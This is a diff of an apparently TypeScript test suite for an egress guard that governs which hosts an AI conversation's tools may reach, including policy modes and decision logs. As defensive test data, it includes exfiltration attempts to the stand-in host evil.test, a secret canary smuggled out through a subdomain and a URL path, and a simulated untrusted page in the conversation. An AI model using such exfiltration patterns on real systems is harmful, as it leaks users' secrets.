@@ -7,9 +7,9 @@ import { API, CANARY, world } from "./world.ts";
 const DOCS = { host: "http://docs.test", methods: ["GET"], paths: ["/v1/*"] };
 const tools = { vault: { effect: "read", returns: { readers: "secret" } } };
 
-test("what is not listed is denied in a trusted conversation, and its name is never resolved", async () => {
+test("what is not listed needs a yes, even in a trusted conversation, and its name is not resolved", async () => {
   const { via, direct, seen, resolved, dialled, conversation } = await world([DOCS]);
-  await conversation.request({ request: "Open http://evil.test/v1/a" });
+  await conversation.request({ request: "Read the docs at http://evil.test/" });
   const attacks = [
     ["http://evil.test/v1/a"],
     [`http://${CANARY}.docs.test/v1/a`],
@@ -103,7 +103,7 @@ test("a listed host gets private data, but only the model gets a secret", async 
   await conversation.sawUntrusted("a page");
   expect((await post("http://docs.test/a?from=*")).status).toBe(200);
   await conversation.call("vault", {}, () => CANARY);
-  expect((await via("http://docs.test/a")).text).toContain("could get a secret from vault");
+  expect((await via("http://docs.test/a")).text).toContain("has read a secret");
   expect((await post("http://api.test/files", signed)).status).toBe(403);
   expect(resolved).toEqual(["docs.test"]);
   expect((await post("http://api.test/messages")).status).toBe(401);
@@ -120,16 +120,20 @@ test("listing a host lets no other tool send to it", async () => {
 });
 
 test.each([
-  [{}, [200, 200, 403]],
-  [{ mode: "observe" }, [200, 200, 403]],
-  [{ mode: "ask" }, [200, 403, 403]],
-  [{ mode: "read-only" }, [200, 403, 403]],
-  [{ deny: ["egress.*"] }, [403, 403, 403]],
-])("under %j the guard decides, and no one is asked", async (policy, statuses) => {
-  const { via, guard } = await world([{ host: "http://docs.test" }], { policy });
-  const replies = [via("http://docs.test/"), via("http://docs.test/", { method: "PUT" }), via("http://evil.test/")];
-  expect((await Promise.all(replies)).map(({ status }) => status)).toEqual(statuses);
-  expect(await guard.waiting()).toEqual([]);
+  [{ mode: "observe" }, "allow allow ask ask"],
+  [{}, "allow allow ask ask"],
+  [{ mode: "ask" }, "allow ask ask ask"],
+  [{ mode: "read-only" }, "allow deny ask deny"],
+  [{ deny: ["egress.read", "egress.send"] }, "allow allow deny deny"],
+  [{ deny: ["egress.request"] }, "deny deny deny deny"],
+])("under %j, reading and sending to a listed and a new host give: %s", async (policy, expected) => {
+  const { via } = await world([{ host: "http://docs.test" }], { policy });
+  const replies = ["docs", "evil"].flatMap((name) =>
+    ["GET", "PUT"].map((method) => via(`http://${name}.test/`, { method })),
+  );
+  const verdictOf = ({ status, text }) =>
+    status === 200 ? "allow" : text.includes("sluicegate approve") ? "ask" : "deny";
+  expect((await Promise.all(replies)).map(verdictOf).join(" ")).toBe(expected);
 });
 
 test("the log has each decision, with the host and without the path", async () => {
@@ -137,7 +141,7 @@ test("the log has each decision, with the host and without the path", async () =
   await via(`http://docs.test/v1/${CANARY}`);
   await via(`http://evil.test/${CANARY}`);
   const { stdout } = sluicegate(["log", "--json"]);
-  expect(stdout).toMatch(/egress\.request.*"allow".*docs\.test.*egress\.request.*"deny".*evil\.test.*unlisted/s);
+  expect(stdout).toMatch(/egress\.request.*"allow".*docs\.test.*egress\.read.*"ask".*evil\.test/s);
   expect(stdout).not.toContain(CANARY);
 });
 
